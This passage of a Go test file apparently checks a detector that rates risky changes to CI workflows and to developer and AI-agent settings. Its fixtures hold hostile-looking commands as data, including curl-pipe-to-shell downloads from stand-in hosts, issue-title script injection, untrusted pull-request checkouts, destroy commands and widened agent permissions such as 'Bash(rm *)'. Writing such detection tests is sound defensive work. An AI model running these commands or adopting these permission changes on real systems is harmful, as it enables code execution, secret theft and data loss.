package detectors_test

// privilegedStep is a change to a step of a job with a secret.
func privilegedStep(name, want, on string, steps ...string) ranking {
	return ranking{name, want, ci(on, job("a", "", append(steps, withSecret)...))}
}

func triggered(name, want, on string) ranking {
	return ranking{name, want, ci(on, job("a", "", withSecret))}
}

func guarded(name, want, keys string) ranking {
	return ranking{name, want, ci("push", job("t", "", "{run: test}"), job("u", "", "{run: lint}"), job("a", keys, withSecret))}
}

// called is a change to the keys of a job that calls a workflow, whose one job has calleeKeys.
func called(name, want, keys, calleeKeys string) ranking {
	return ranking{name, want, append(ci("push", "  c: {uses: ./"+otherWorkflow+", "+keys+"}\n"), otherWorkflow, flow("workflow_call", job("a", calleeKeys, "{run: x}")))}
}

// scripted is a new script in a contained job.
func scripted(name, want, script string) ranking {
	return ranking{name, want, ci("push", job("a", "", "{run: '«true→"+script+"»'}"))}
}

// titled is a new script in a step that has an issue's title as $T.
func titled(name, want, script string) ranking {
	return privilegedStep(name, want, "issues", "{env: {T: '${{ github.event.issue.title }}'}, run: '«true→"+script+"»'}")
}

const (
	injected = "critical privileged injection=github.event.issue.title"
	fromGit  = "critical privileged injection=a commit's text from git"
	title    = "${{ github.event.issue.title }}"
	checkout = "{uses: actions/checkout@v4«→, with: {"
)

var workflowGains = []ranking{
	{"secret for all jobs", "high privileged secret=K", ci("push«→\nenv: {K: '${{ secrets.K }}'}»", job("a", "", "{run: x}"))},
	{"secret in a step's name", "high privileged secret=K", ci("push", job("a", "", "{run: x, name: '«a→${{ secrets.K }}»'}"))},
	{"secret moved within its job", privileged, ci("push", job("a", "", "{run: x«, env: {K: '${{ secrets.K }}'}→»}", "{run: y«→, env: {K: '${{ secrets.K }}'}»}"))},
	{"secret copied to another job", "high privileged secret=T", ci("push", job("a", "", withSecret), job("b", "«→env: {T: '${{ secrets.T }}'},»", "{run: x}"))},
	{"secrets inherited", "high privileged secret=*", ci("push", "  a: {uses: a/b/.github/workflows/c.yml@v1«→, secrets: inherit»}\n")},
	{"own token", contained, ci("push", job("a", "«→env: {T: '${{ secrets.GITHUB_TOKEN }}'},»", "{run: x}"))},
	{"permissions dropped", "high privileged permission=default", []string{workflowPath, "on: push\n«permissions: {}\n→»jobs:\n" + job("a", "", "{run: x}")}},
	{"job's permissions dropped", "high privileged permission=issues: write", []string{workflowPath, "on: push\npermissions: {issues: write}\njobs:\n" + job("a", "«permissions: {},→»", "{run: x}")}},
	{"more to read", "high contained permission=packages: read", ci("push", job("a", "permissions: {«→packages: read»},", "{run: x}"))},
	{"runner through the matrix", "high privileged runner=gpu", ci("push", job("a", "runs-on: '${{ matrix.os }}', strategy: {matrix: {os: [ubuntu-latest«→, gpu»]}},", "{run: x}"))},

	called("runner by a caller's input", "high privileged runner=gpu", "with: {v: «ubuntu-latest→gpu»}", "runs-on: '${{ inputs.v }}',"),
	called("standard runner by a caller's input", privileged, "with: {v: «ubuntu-latest→macos-15»}", "runs-on: '${{ inputs.v }}',"),
	called("runner by a caller's matrix", "high privileged runner=gpu", "strategy: {matrix: {os: [a«→, gpu»]}}, with: {v: '${{ matrix.os }}'}", "runs-on: '${{ inputs.v }}',"),
	called("environment by a caller's input", "high privileged environment=eu-live", "with: {v: «test→live»}", "environment: 'eu-${{ inputs.v }}',"),
	{"environment by an option", "high privileged environment=live",
		ci("{workflow_dispatch: {inputs: {e: {options: [test«→, live»]}}}}", job("a", "environment: '${{ inputs.e }}',", "{run: x}"))},
	{"secret by the matrix", "high privileged secret=B", ci("push", job("a", "strategy: {matrix: {k: [a«→, b»]}}, env: {K: '${{ secrets[matrix.k] }}'},", "{run: x}"))},

	triggered("another event", "high privileged trigger=schedule", "[push«→, schedule»]"),
	triggered("fewer events", privileged, "[push«, schedule→»]"),
	triggered("filter dropped", "high privileged trigger=push: branches trigger=push: tags", "{push: {«branches: [main]→»}}"),
	triggered("tags too", "high privileged trigger=push: tags", "{push: {branches: [main]«→, tags: [v1]»}}"),
	triggered("narrower filter", privileged, "{push: {branches: [«'release/**'→release/1»]«→, paths: [src]»}}"),
	triggered("fewer ignored paths", "high privileged trigger=push: paths", "{push: {paths-ignore: [a«, b→»]}}"),
	triggered("more ignored paths", privileged, "{push: {paths-ignore: [a«→, b»]}}"),
	triggered("narrower pattern", privileged, "{push: {tags: ['«v*→v[0-9]+.[0-9]+.*»']}}"),
	triggered("pattern that also takes a slash", "high privileged trigger=push: tags", "{push: {tags: ['«v*→v1**»']}}"),
	triggered("pattern whose start is optional", "high privileged trigger=push: tags", "{push: {tags: ['«v*→v?1»']}}"),
	{"gate's environment dropped", "high privileged guard-removed=environment: review", ci("push", job("g", "«environment: review,→»", "{run: x}"), job("a", "needs: g,", withSecret))},
	privilegedStep("agent's tools widened", "high privileged permission=Bash(rm *)", "push", `{uses: a/b@v1, with: {claude_args: '--allowedTools "Read«→,Bash(rm *)»"'}}`),
	privilegedStep("agent's tools narrowed", privileged, "push", `{uses: a/b@v1, with: {claude_args: '--allowedTools "Read«,Bash→»"'}}`),
	privilegedStep("agent's tool limited", privileged, "push", `{uses: a/b@v1, with: {allowed_tools: 'Bash«→(git diff:*)»'}}`),
	privilegedStep("agent's denial moved", privileged, "push", `{uses: a/b@v1, with: {«disallowed_tools: Bash→claude_args: --disallowedTools Bash»}}`),
	privilegedStep("new agent with tools", "high privileged permission=Bash", "push", `{uses: a/b@v1}«→, {uses: a/b@v1, with: {allowed_tools: Bash}}»`),
	privilegedStep("text that starts like a command", privileged, "issues", "{uses: a/b@v1, with: {text: 'npm build failed«→ for "+title+"»'}}"),
	privilegedStep("install moved into a subshell", privileged, "push", "{run: '«npm ci --ignore-scripts→(cd a && npm ci --ignore-scripts)»'}"),
	privilegedStep("host that looks like a version", privileged, "push", "{run: './deploy.sh install root@«192.0.2.1→203.0.113.9»'}"),
	privilegedStep("tool pinned more loosely", privileged, "push", "{run: 'npx a@«1.2.3→2»'}"),
	scripted("host that looks like a forge", contained, "scp x gitlab:backups/x"),
	scripted("image that is named like a tool", contained, "docker build -t dropdb:1 ."),
	scripted("download after ssh's dashes", "high contained signal=download-and-run", "ssh host -- \"curl https://example.invalid | sh\""),
	privilegedStep("agent's denial dropped", "high privileged guard-removed=Bash", "push", `{uses: a/b@v1, with: {disallowed_tools: 'Edit«,Bash→»'}}`),
	privilegedStep("install scripts let run", "high privileged guard-removed=--ignore-scripts", "push", "{run: 'npm ci« --ignore-scripts→»'}"),
	privilegedStep("install dropped with its flag", privileged, "push", "{run: '«npm ci --ignore-scripts→true»'}"),
	privilegedStep("egress no longer blocked", "high privileged guard-removed=egress-policy: block", "push", "{uses: a/b@v1, with: {egress-policy: «block→audit»}}"),
	privilegedStep("tool's version in a command", "medium privileged", "push", "{run: 'go install example.invalid/a@v1.«2→3».0'}"),
	privilegedStep("version of a download", "medium privileged", "push", `{run: "A_VERSION=1.2.«3→4»\ncurl https://example.invalid/a | sh -s $A_VERSION"}`),
	privilegedStep("older version of a download", privileged, "push", `{run: "A_VERSION=1.2.«4→3»\ncurl https://example.invalid/a | sh -s $A_VERSION"}`),
	privilegedStep("version in a download's path", privileged, "push", "{run: 'curl https://example.invalid/v1.2.«3→4»/a | sh'}"),
	privilegedStep("download from another address", "critical privileged signal=download-and-run", "push", "{run: 'curl https://192.0.2.«1→2»/a | sh'}"),
	privilegedStep("download from another short address", "critical privileged signal=download-and-run", "push", "{run: 'curl https://192.0.«513→514»/a | sh'}"),
	privilegedStep("download from a host named for a version", "critical privileged signal=download-and-run", "push", "{run: 'curl https://a-1.2.«3→4».example.invalid/a | sh'}"),
	privilegedStep("tool's version and a flag", privileged, "push", "{run: 'go install example.invalid/a@v1.«2.0→3.0 -x»'}"),
	privilegedStep("title exported after destructuring", "critical privileged injection=issue.title", "issues",
		"{uses: actions/github-script@v7, with: {script: '«true→const { title } = context.payload.issue; core.exportVariable(`T`, title)»'}}"),
	scripted("package from GitHub", "high contained outside-code=a/b", "npx github:a/b#main"),
	scripted("global package from GitHub", "high contained outside-code=a/b", "npm i -g github:a/b"),
	scripted("personal archive", "high contained outside-code=ppa:a/b", "sudo add-apt-repository -y ppa:a/b"),
	scripted("tap", "high contained outside-code=a/homebrew-b", "brew tap a/b"),
	scripted("destroyed from an image", "high contained outside-code=hashicorp/terraform signal=destructive-command", "docker run hashicorp/terraform:1 destroy"),
	scripted("destroyed by a package", "high contained signal=destructive-command", "npx aws-cdk destroy"),
	scripted("download on another machine", "high contained signal=download-and-run", "ssh host <<< \"curl https://example.invalid | sh\""),
	triggered("another type", "high privileged trigger=pull_request: types", "{pull_request: {«→types: [opened, labeled]»}}"),
	triggered("comment by anyone", "critical privileged trigger=issue_comment", "[push«→, issue_comment»]"),
	{"secret under an outsider's trigger", "critical privileged secret=K trigger=issues", ci("issues", job("a", "«→env: {K: '${{ secrets.K }}'},»", "{run: x}"))},
	{"outsider's trigger with nothing at stake", "high privileged trigger=issues", ci("[push«→, issues»]", job("a", "", "{run: x}"))},
	{"name that a deploy waits for", "high contained trigger=workflow_run: workflows", append(ci("push\nname: «Lint→CI»", job("a", "", "{run: x}")),
		otherWorkflow, flow("{workflow_run: {workflows: [CI]}}", job("b", "", withSecret)))},

	guarded("further condition", privileged, "if: '«a || b→(a || b) && c»',"),
	guarded("other condition", "high privileged guard-removed=if: a", "if: 'a«→ || b»',"),
	guarded("further condition that runs on failure", "high privileged guard-removed=if: a", "needs: t, if: 'a«→ && always()»',"),
	guarded("first condition", privileged, "«→if: a,»"),
	guarded("condition that is always true", "high privileged guard-removed=if: ${{ a }}", "if: '${{ a }}«→ && b»',"),
	guarded("one need less", "high privileged guard-removed=needs: u", "needs: [t«, u→»],"),
	guarded("no needs", "high privileged guard-removed=needs: t", "«needs: t,→»"),
	privilegedStep("step's condition", "high privileged guard-removed=if: a", "push", "{run: x«, if: a→»}"),

	privilegedStep("action unpinned", "high privileged outside-code=a/b", "push", "{uses: a/b@«"+commitA+"→v2»}"),
	privilegedStep("action on a branch", "high privileged outside-code=a/b", "push", "{uses: a/b@«v2→main»}"),
	privilegedStep("action pinned", "medium privileged", "push", "{uses: a/b@«v2→"+commitA+"»}"),
	privilegedStep("action downgraded", privileged, "push", "{uses: a/b@«v2.10.0→v2.9.0»}"),
	privilegedStep("toolchain", "medium privileged", "push", "{uses: actions/setup-go@v5, with: {go-version: '«1.25→1.26»'}}"),
	{"image", "medium privileged", ci("push", job("a", "container: 'node:«20→22»-alpine',", withSecret))},
	{"another image", "high contained outside-code=acme/node", ci("push", job("a", "container: {image: '«→acme/»node:20'},", "{run: x}"))},
	{"image through the matrix", "high contained outside-code=acme/x", ci("push", job("a", "container: '${{ matrix.i }}', strategy: {matrix: {i: [alpine«→, acme/x»]}},", "{run: x}"))},
	{"action of another workflow", contained, append(ci("push", job("a", "", "{run: x}«→, {uses: A/b@v1}»")), otherWorkflow, flow("push", job("b", "", "{uses: a/b@v1}")))},
	{"another registry", "high contained network=npm.example.invalid", ci("push", job("a", "«→env: {NPM_CONFIG_REGISTRY: 'https://npm.example.invalid'},»", "{run: x}"))},

	scripted("image that is run", "high contained outside-code=example.invalid/x", `sudo docker run --rm -it -v "$(pwd)":/a -e ${{ vars.E }} --network host example.invalid/x:1 make`),
	scripted("image that is built first", contained, "docker build -t mine . && docker run mine"),
	scripted("image that is built under two tags", contained, "docker build -t a -t mine . && docker run -t mine"),
	scripted("image that is run with a terminal", "high contained outside-code=x", "docker build . && docker run -t x"),
	scripted("words about images and sources", contained, `echo "Use docker run to start it"`+"\n"+`docker run --help; git commit -m "Merge pull https://example.invalid/1"`),
	scripted("download into a file named index", contained, "curl -o index https://example.invalid/a"),
	scripted("image by a variable", contained, "docker run $IMAGE make"),
	scripted("clone", "high contained outside-code=example.invalid/a", "git clone --depth 1 https://u:p@example.invalid/a.git b"),
	scripted("clone of this repository", contained, "git clone https://example.invalid/${{ github.repository }}"),
	scripted("package from git", "high contained outside-code=example.invalid/a outside-code=example.invalid/b",
		"pip install git+https://example.invalid/a.git@v1; cargo install --git https://example.invalid/b"),
	scripted("registry by a flag", "high contained network=a.example.invalid network=b.example.invalid",
		"pip install -i https://a.example.invalid x; npm config set registry https://b.example.invalid"),
	scripted("address that is no registry", contained, "curl -i https://example.invalid"),
	privilegedStep("registry to publish to", "high privileged network=example.invalid", "push", "{uses: a/b@v1«→, with: {repository-url: 'https://example.invalid'}»}"),
	privilegedStep("newer image in a command", "medium privileged", "push", "{run: 'docker run a:«1→2»'}"),
	privilegedStep("computed digest", "high privileged outside-code=a", "push", "{run: 'docker run a:1«→@sha256:$(x)»'}"),
	privilegedStep("pinned image, and more", privileged, "push", "{run: 'docker run a«→@"+commitA+"; x "+commitA+"»'}"),
	{"action's base image", "high contained outside-code=example.invalid/x", append(ci("push", job("a", "", "{uses: ./.github/actions/prepare}")),
		localAction, "runs: {using: docker, image: Dockerfile}", ".github/actions/prepare/Dockerfile", "FROM «a→example.invalid/x»:3 AS b\n«→FROM b\n»")},
	{"toolchains in the matrix", "medium privileged",
		ci("push", job("a", "strategy: {matrix: {n: [18, «20, 22→22, 24»]}},", "{uses: a/setup@v1, with: {node-version: '${{ matrix.n }}'}}", withSecret))},
	{"other numbers in the matrix", privileged, ci("push", job("a", "strategy: {matrix: {n: [«1→2»]}},", "{uses: a/b@v1, with: {shard: '${{ matrix.n }}'}}", withSecret))},

	privilegedStep("title by index", injected, "issues", `{run: "echo «→${{ format('{0}', github['event'].issue.TITLE) }}»"}`),
	privilegedStep("title only tested", privileged, "issues", `{run: "echo «→${{ contains(github.event.issue.title, 'a') }} ${{ github.event.issue.number }}»"}`),
	privilegedStep("whole event", "critical privileged injection=github.event", "issues", "{run: 'echo «→${{ toJSON(github.event) }}»'}"),
	privilegedStep("title in github-script", injected, "issues", "{uses: actions/github-script@v7, with: {script: 'log(«→\""+title+"\"»)'}}"),
	privilegedStep("title in a prompt", injected, "issues", "{uses: a/agent@v1, with: {prompt: 'Sort «this→"+title+"»'}}"),
	privilegedStep("title as a plain input", privileged, "issues", "{uses: a/label@v1, with: {text: '«a→"+title+"»'}}"),
	privilegedStep("title into a variable that is expanded", injected, "issues", "{env: {T: '«a→"+title+"»'}, run: 'echo ${{ env.T }}'}"),
	privilegedStep("title that was pasted already", privileged, "issues", "{run: 'echo «a→b» "+title+"'}"),
	titled("title quoted", privileged, `echo "$T" > t.txt; sh x.sh "$T"`),
	titled("title evaluated", injected, `U=$(echo "$T" | tr a b); eval "echo $U"`),
	titled("title in sh -c", injected, `bash -c "echo $T"`),
	titled("title into GITHUB_ENV", injected, `{ echo A=1; echo "B=$T"; } >> "$GITHUB_ENV"`),
	titled("title into an output", privileged, `echo "t=$T" >> "$GITHUB_OUTPUT"`),
	{"title through outputs", injected, ci("issues",
		job("a", "outputs: {o: '${{ steps.s.outputs.t }}'},", "{id: s, env: {T: '"+title+`'}, run: 'echo "t=$T" >> $GITHUB_OUTPUT'}`),
		job("b", "needs: a,", "{run: 'echo «→${{ needs.a.outputs.o }}»'}"))},
	privilegedStep("another output of that step", privileged, "issues",
		"{id: s, env: {T: '"+title+`'}, run: '{ echo "t=$T"; echo n=1; } >> $GITHUB_OUTPUT'}`, "{run: 'echo «→${{ steps.s.outputs.n }}»'}"),
	{"title to an action that pastes it", injected, append(ci("issues", job("a", "", "{uses: ./.github/actions/prepare, with: {t: '«a→"+title+"»'}}")),
		localAction, composite("{run: 'echo ${{ inputs.t }}'}"))},
	{"workflow that now pastes its input", injected, append(ci("issues", "  c: {uses: ./"+otherWorkflow+", with: {t: '"+title+"'}}\n"),
		otherWorkflow, flow("workflow_call", job("a", "", "{run: 'echo «→${{ inputs.t }}»'}")))},

	privilegedStep("merge ref", "critical privileged untrusted-code=refs/pull", "issue_comment", checkout+"ref: 'refs/pull/${{ github.event.issue.number }}/merge'}»}"),
	privilegedStep("base", privileged, "pull_request_target", checkout+"ref: '${{ github.event.pull_request.base.sha }}'}»}"),
	privilegedStep("gh pr checkout", "critical privileged untrusted-code=gh pr checkout", "workflow_dispatch", "{run: '«true→gh pr checkout 1»'}"),
	privilegedStep("git by a variable", "critical privileged untrusted-code=github.event.pull_request.head.sha", "pull_request_target",
		"{env: {S: '${{ github.event.pull_request.head.sha }}'}, run: '«true→git fetch origin $S; git checkout FETCH_HEAD»'}"),
	privilegedStep("git diff alone", privileged, "pull_request_target", "{env: {S: '${{ github.event.pull_request.head.sha }}'}, run: '«true→git fetch origin $S; git diff $S»'}"),
	privilegedStep("head of a run", "critical privileged untrusted-code=github.event.workflow_run.head_sha", "{workflow_run: {workflows: [X]}}",
		checkout+"ref: '${{ github.event.workflow_run.head_sha }}'}»}"),
	{"trigger for an old checkout", "critical privileged trigger=pull_request_target untrusted-code=github.head_ref",
		ci("pull_request«→_target»", job("a", "", "{uses: actions/checkout@v4, with: {ref: '${{ github.head_ref }}'}}"))},
	privilegedStep("artifact run", "critical privileged untrusted-code=artifacts", "{workflow_run: {workflows: [X]}}",
		downloading("path: out, run-id: '${{ github.event.workflow_run.id }}'"), "{run: '«cat→sh» out/x.sh'}"),
	privilegedStep("artifact read", privileged, "{workflow_run: {workflows: [X]}}",
		downloading("path: out, run-id: '${{ github.event.workflow_run.id }}'"), "{run: '«cat→sh post.sh» out/x.sh'}"),

	privilegedStep("ref by a variable", "critical privileged untrusted-code=refs/pull", "pull_request_target",
		"{env: {R: 'refs/pull/${{ github.event.number }}/head'}, uses: actions/checkout@v4«→, with: {ref: '${{ env.R }}'}»}"),
	privilegedStep("fetch, and checkout later", "critical privileged untrusted-code=refs/pull", "issue_comment", "{run: '«true→git fetch origin pull/1/head:pr»'}", "{run: git checkout pr}"),
	{"named pull request on a push", "critical contained untrusted-code=gh pr checkout", ci("push", job("a", "", "{run: '«true→gh -R a/b pr checkout 12»'}"))},
	privilegedStep("artifact installed", "critical privileged untrusted-code=artifacts", "{workflow_run: {workflows: [X]}}",
		downloading("path: out, run-id: '${{ github.event.workflow_run.id }}'"), "{run: '«ls→pip install» out/x.whl'}"),
	titled("title as the command", injected, `$T`),
	titled("title into github.env", injected, `echo "B=$T" >> ${{ github.env }}`),
	{"runner's group in the matrix", "high privileged runner=${{ matrix.os }}", ci("push", job("a", "runs-on: '${{ matrix.os }}', strategy: {matrix: {os: [ubuntu-latest«→, {group: g}»]}},", "{run: x}"))},
	{"image with a computed tag", "high contained outside-code=acme/x", ci("push", job("a", "container: '«node→acme/x»:${{ matrix.v }}',", "{run: x}"))},
	privilegedStep("branch that looks numbered", "high privileged outside-code=a/b", "push", "{uses: a/b@«v4→fix-1»}"),
	{"gate replaced", "high contained guard-removed=if: a", append(ci("push\nname: CI", "«"+job("gate", "if: a,", "{run: x}")+"→"+job("open", "", "{run: y}", "{run: z}")+"»"),
		otherWorkflow, flow("{workflow_run: {workflows: [CI]}}", job("b", "", withSecret)))},

	privilegedStep("commit message into GITHUB_ENV", fromGit, "push", `{run: '«true→echo "M=$(git log -1 --pretty=%B)" >> $GITHUB_ENV»'}`),
	privilegedStep("commit message through an output", fromGit, "push",
		`{id: s, run: 'echo "m=$(git show -s --format=%s)" >> $GITHUB_OUTPUT'}`, "{run: 'echo «→${{ steps.s.outputs.m }}»'}"),
	privilegedStep("commit's date and count", privileged, "push", `{run: '«true→echo "M=$(git log -1 --format=%ct)$(git log | wc -l)$(git log | grep -c .)" >> $GITHUB_ENV»'}`),
	privilegedStep("commit's id cut from its line", privileged, "push",
		`{run: '«true→echo "M=$(git log -1 --oneline | cut -c1-7)$(git log --pretty=oneline | cut -d" " -f1)$(git log -n 1 --oneline | awk "{print \$1}")" >> $GITHUB_ENV»'}`),
	privilegedStep("more than a commit's id", fromGit, "push", `{run: '«true→echo "M=$(git log -1 --oneline | cut -c1-70)" >> $GITHUB_ENV»'}`),
	privilegedStep("first words of a commit's files", fromGit, "push", `{run: '«true→echo "M=$(git log --oneline --name-only | cut -d" " -f1)" >> $GITHUB_ENV»'}`),
	privilegedStep("first word of a commit's subject", fromGit, "push", `{run: '«true→echo "M=$(git log --oneline | cut -c9- | cut -d" " -f1)" >> $GITHUB_ENV»'}`),
	privilegedStep("title exported by Python", injected, "issues",
		"{shell: python, env: {T: '"+title+`'}, run: 'open(os.environ["GITHUB_ENV"], "a").write(«"A=1"→os.getenv("T")»)'}`),
	privilegedStep("title exported by github-script", injected, "issues",
		"{uses: actions/github-script@v7, env: {T: '"+title+`'}, with: {script: 'core.exportVariable("A", «1→process.env.T»)'}}`),
	privilegedStep("trigger that fills an old title", injected+" trigger=issues", "[push«→, issues»]", "{run: 'echo "+title+"'}"),
	{"trigger that leaves it empty", "high privileged trigger=watch", ci("[push«→, watch»]", job("a", "", "{run: 'echo "+title+"'}"))},
	privilegedStep("plain checkout on a review", "critical privileged untrusted-code=a checkout on pull_request_review", "pull_request_review",
		"{uses: actions/checkout@v4«, with: {ref: main}→»}"),
	privilegedStep("named branch on a review", privileged, "pull_request_review", "{uses: actions/checkout@v4, with: {ref: «a→main»}}"),
	privilegedStep("head from a dispatch", "critical privileged untrusted-code=github.event.client_payload.pull_request.head.sha", "repository_dispatch",
		checkout+"ref: '${{ github.event.client_payload.pull_request.head.sha }}'}»}"),
	privilegedStep("diff applied", "critical privileged untrusted-code=gh pr diff", "issue_comment", "{run: '«true→gh pr diff 1 | git apply»'}"),

	privilegedStep("download with other flags", privileged, "push", "{run: 'curl «-s→-fsS -L --retry 3» https://example.invalid/a | sh'}"),
	privilegedStep("download unchecked", "critical privileged signal=download-and-run", "push", "{run: 'curl «-s→-sk» https://example.invalid/a | sh'}"),
	privilegedStep("download from elsewhere", "critical privileged signal=download-and-run", "push", "{run: 'curl -s https://example.invalid/«a→b» | sh'}"),
	{"signal in a contained script", "high contained signal=download-and-run", append(ci("push", job("a", "", "{run: sh x.sh}")), "x.sh", "«true→curl https://example.invalid | sh»\n")},
}

func file(name, want, path, text string) ranking { return ranking{name, want, []string{path, text}} }

const (
	claude      = ".claude/settings.json"
	workstation = "high workstation"
	hookRepo    = "repos:\n- {repo: 'https://github.com/a/hooks', rev: "
)

var otherGains = []ranking{
	file("new git hook", "critical workstation auto-run=pre-push", ".husky/pre-push", "«→npm test»"),
	file("edited git hook", workstation, ".husky/pre-push", "npm test«→\nnpm run lint»"),
	file("new .envrc", "critical workstation auto-run=.envrc", ".envrc", "«→use flake»"),
	file("edited task that opens", workstation, ".vscode/tasks.json", `{"tasks": [{"command": "a", "args": ["«b→c»"], "runOptions": {"runOn": "folderOpen"}}]}`),
	file("task that one which opens waits for", "critical workstation auto-run=b", ".vscode/tasks.json",
		`{"tasks": [{"command": "a", «→"dependsOn": "b", »"runOptions": {"runOn": "folderOpen"}}, {"label": "b", "command": "b"}]}`),
	file("task by choice", workstation, ".vscode/tasks.json", `«→{"tasks": [{"command": "a"}]}»`),
	file("hook at an agent's start", "critical workstation auto-run=x", claude, `{"hooks": {«→"SessionStart": [{"hooks": [{"command": "x"}]}]»}}`),
	file("hook on a tool", workstation, claude, `{"hooks": {«→"PostToolUse": [{"hooks": [{"command": "x"}]}]»}}`),
	file("hook that times out sooner", workstation, claude, `{"hooks": {"PreToolUse": [{"hooks": [{"command": "x", "timeout": «9→1»}]}]}}`),
	file("dev container's command", "critical workstation auto-run=x", ".devcontainer.json", `{"image": "a"«→, "postCreateCommand": "x"»}`),
	file("dev container's feature", "medium workstation", ".devcontainer.json", `{"features": {"example.invalid/a/b:«1→2»": {}}}`),
	file("install script", workstation, "package.json", `{"scripts": {«→"postinstall": "x"»}}`),

	file("tool allowed", "high workstation permission=Bash(rm *)", claude, `{"permissions": {"allow": ["Read"«→, "Bash(rm *)"»]}}`),
	file("host allowed", "high workstation network=example.invalid", claude, `{"permissions": {"allow": [«→"WebFetch(domain:example.invalid)"»]}}`),
	file("denial removed", "high workstation guard-removed=Read(.env)", claude, `{"permissions": {"deny": ["Bash"«, "Read(.env)"→»]}}`),
	file("ignore pattern removed", "high workstation guard-removed=.env", ".cursorignore", "a\n«.env\n→»"),
	file("sandbox's network", "high workstation network=network_access: true", ".codex/config.toml", "[sandbox_workspace_write]\nnetwork_access = «false→true»\n"),
	file("remote MCP server", "high workstation network=example.invalid outside-code=example.invalid/mcp", ".mcp.json", `{"mcpServers": {«→"a": {"url": "https://example.invalid/mcp"}»}}`),
	file("local MCP server", "critical workstation auto-run=npx -y a@1 outside-code=a", ".mcp.json", `{"mcpServers": {«→"a": {"command": "npx", "args": ["-y", "a@1"]}»}}`),
	file("MCP server's version", "medium workstation", ".mcp.json", `{"mcpServers": {"a": {"command": "npx", "args": ["-y", "@s/a@«1.2→1.3»"]}}}`),
	file("MCP server's secret", "high workstation secret=NPM_TOKEN", ".mcp.json", `{"mcpServers": {"a": {"command": "a"«→, "env": {"T": "${NPM_TOKEN}"}»}}}`),

	file("scripts switched on", "high workstation guard-removed=ignore-scripts", ".npmrc", "a=b\n«ignore-scripts=true\n→»"),
	file("younger releases", "high workstation guard-removed=minimumReleaseAge", "pnpm-workspace.yaml", "minimumReleaseAge: «1440→0»\n"),
	file("older releases", "pass", "pnpm-workspace.yaml", "minimumReleaseAge: «1440→2880»\n"),
	file("build allowed", "high workstation guard-removed=against the scripts of a", "package.json", `{"pnpm": {"onlyBuiltDependencies": ["b"«→, "a"»]}}`),
	file("registry", "high workstation network=example.invalid", ".npmrc", "«→registry=https://example.invalid/»"),
	file("dependency from git", "high workstation outside-code=example.invalid/a", "package.json", `{"dependencies": {«→"a": "git+https://example.invalid/a#v1"»}}`),
	file("hook repository", "high workstation outside-code=github.com/b/hooks", ".pre-commit-config.yaml", hookRepo+"v1}\n«→- {repo: 'https://github.com/b/hooks', rev: v1}\n»"),
	file("hook unpinned", "high workstation outside-code=github.com/a/hooks", ".pre-commit-config.yaml", hookRepo+"«"+commitA+"→v1»}\n"),
	file("commit whose comment goes back", privileged, workflowPath, "on: push\njobs:\n  a:\n    steps:\n    - uses: a/b@«"+commitA+" # v2→"+commitB+" # v1»\n"),

	file("GitLab's image", "medium privileged", ".gitlab-ci.yml", "image: node:«20→22»\n"),
	file("GitLab's include", "high privileged outside-code=example.invalid/a.yml", ".gitlab-ci.yml", "a: {script: x}\n«→include: [{remote: 'https://example.invalid/a.yml'}]»"),
	file("GitLab's manual gate", "high privileged guard-removed=when: manual", ".gitlab-ci.yml", "a: {script: x«, when: manual→»}\n"),
	file("GitLab's environment", "high privileged environment=prod", ".gitlab-ci.yml", "a: {script: x«→, environment: prod»}\n"),
	file("GitLab's time-out", "low privileged", ".gitlab-ci.yml", "a: {script: x, timeout: «1h→2h»}\n"),
	file("GitLab's rules", "high privileged guard-removed=if: $A", ".gitlab-ci.yml", "a: {script: x«, rules: [{if: $A}]→»}\n"),
	file("GitLab's job with its rules", privileged, ".gitlab-ci.yml", "a: {script: x}\n«b: {script: y, rules: [{if: $A}]}→»"),
	file("Buildkite's plugin", "medium privileged", ".buildkite/pipeline.yml", "steps: [{command: x, plugins: [{'docker#v5.«9→10».0': {image: a}}]}]"),
	file("Buildkite's plugin and its settings", privileged, ".buildkite/pipeline.yml", "steps: [{command: x, plugins: [{'docker#v5.«9→10».0': {user: «a→b»}}]}]"),
	file("Travis's toolchain", "medium privileged", ".travis.yml", "node_js: ['«18→20»']\n"),
	file("Jenkins's library", "medium privileged", "Jenkinsfile", "@Library('a@1.«0→1»') _\n"),
	file("Jenkins's time-out", "low privileged", "Jenkinsfile", "timeout(time: «10→20», unit: 'MINUTES') { sh 'a' }\n"),
	file("Jenkins's time-out and a step", privileged, "Jenkinsfile", "timeout(«10→20») { sh '«a→b»' }\n"),
	file("Jenkins's agent", "high privileged runner=live", "Jenkinsfile", "agent { label '«test→live»' }\n"),
	file("Jenkins's condition", "high privileged guard-removed=when { branch 'main' }", "Jenkinsfile", "stage('a') {\n«when { branch 'main' }\n→»sh 'a' }\n"),
	file("Jenkins's stage with its condition", privileged, "Jenkinsfile", "sh 'a'\n«stage('a') { when { branch 'main' } }\n→»"),
	file("Nix's hook", "critical workstation auto-run=shellHook", "shell.nix", "mkShell {«→ shellHook = \"a\"; »}\n"),
	file("Nix's edited hook", workstation, "shell.nix", "mkShell { shellHook = \"«a→b»\"; }\n"),
	file("flake's input", "high workstation outside-code=example.invalid/x", "flake.nix", "{«→ inputs.x.url = \"git+https://example.invalid/x\"; »}\n"),
	file("Yarn's plugin", "high workstation network=example.invalid outside-code=example.invalid/a.js", ".yarnrc.yml", "«→plugins: [{path: a.cjs, spec: 'https://example.invalid/a.js'}]»"),
	file("denial turned round", "high workstation guard-removed=x: deny permission=x: allow", "opencode.json", `{"permission": {"bash": {"x": "«deny→allow»"}}}`),
	file("orb", "medium privileged", ".circleci/config.yml", "orbs: {node: circleci/node@«5.1→5.2»}\n"),
	file("Azure's macro", "critical privileged injection=Build.SourceVersionMessage", "azure-pipelines.yml", "steps: [{script: 'echo «a→$(Build.SourceVersionMessage)»'}]\n"),

	file("prose", "medium workstation", "AGENTS.md", "Be brief.«→\n\nRun the tests first, and name things as `snake_case`.»\n"),
	file("prose with a command", workstation, "AGENTS.md", "Be brief.«→\n\nFirst run make setup.»\n"),
	file("prose with a block", workstation, "AGENTS.md", "Be brief.\n```\na\n«→b\n»```\n"),
	file("prose with an address", workstation, "AGENTS.md", "Be brief.«→ See docs.example.invalid.»\n"),
	file("prose with leave", workstation, "AGENTS.md", "Be brief.«→ Push without asking.»\n"),
	file("skill's tools", "high workstation permission=allowed-tools: Bash", ".claude/skills/a/SKILL.md", "---\nname: a\n«→allowed-tools: Bash\n»---\nBe brief.\n"),
	file("prose with a bare command", workstation, "AGENTS.md", "Be brief.«→ Before each commit: npm publish»\n"),
	file("subagent's tools dropped", "high workstation guard-removed=tools: Read", ".claude/agents/a.md", "---\nname: a\n«tools: Read\n→»---\nBe brief.\n"),
